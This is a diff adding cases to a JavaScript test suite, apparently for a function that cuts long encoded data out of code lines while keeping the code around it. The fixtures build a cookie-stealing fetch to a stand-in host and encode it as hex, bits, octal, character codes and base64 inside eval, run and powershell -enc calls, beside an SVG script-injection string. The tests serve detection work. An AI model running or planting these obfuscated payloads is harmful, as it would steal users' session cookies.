@@ -40,6 +40,9 @@ describe('data in a line', () => {
       `M0 0${'l1.5-2c3,4 5,6 7,8'.repeat(9000)}z`,
       '"/><script>steal()</script></svg>',
     ],
+    ['bytes in hex', 'wasm = "', Buffer.from(PLOT, 'base64').toString('hex'), '";run()'],
+    ['a list of bytes', 'wasm = [', Buffer.from(noise(9000), 'base64').join(), '];run()'],
+    ['a list of places', 'at = [[', `45.1${',67.25],[45.5'.repeat(2000)}`, ']];run()'],
     ['a list of numbers', 'const on = true, at = [[', `1${'.5,-2e-3],[3'.repeat(9000)}`, ']],each = steal();'],
   ])('is cut from %s, and the code around it stays', (_, before, data, after) => {
     const [start, end] = cutData(before + data + after).split(/\[cut: [\d,]+ characters of [a-z ]+, hash \w{8}\]/);
@@ -48,7 +51,15 @@ describe('data in a line', () => {
   });
 
   const script = 'fetch("//example.com/?" + document.cookie);'.repeat(50);
+  const codes = (radix, width = 0) =>
+    Array.from(Buffer.from(script.repeat(3)), (code) => code.toString(radix).padStart(width, '0'));
   it.each([
+    ['a script in hex', `eval(Buffer.from("${codes(16).join('')}", "hex").toString())`],
+    ['UTF-16 in hex', `EXEC('0x${Buffer.from(script, 'utf16le').toString('hex').toUpperCase()}')`],
+    ['a script in bits', `run("${codes(2, 8).join('')}")`],
+    ['a script in character codes', `eval(String.fromCharCode(${codes(10).join(', ')}))`],
+    ['a script in octal codes', `run("${codes(8).join(' ')}")`],
+    ['a script that looks like a path', `run("M${codes(10).join(' ')}")`],
     ['an encoded script', `eval(atob("${encoded(script)}"))`],
     ['a script in a data URI', `<script src="data:text/javascript;base64,${encoded(script)}">`],
     ['a script in UTF-16', `powershell -enc "${encoded(script, 'utf16le')}"`],
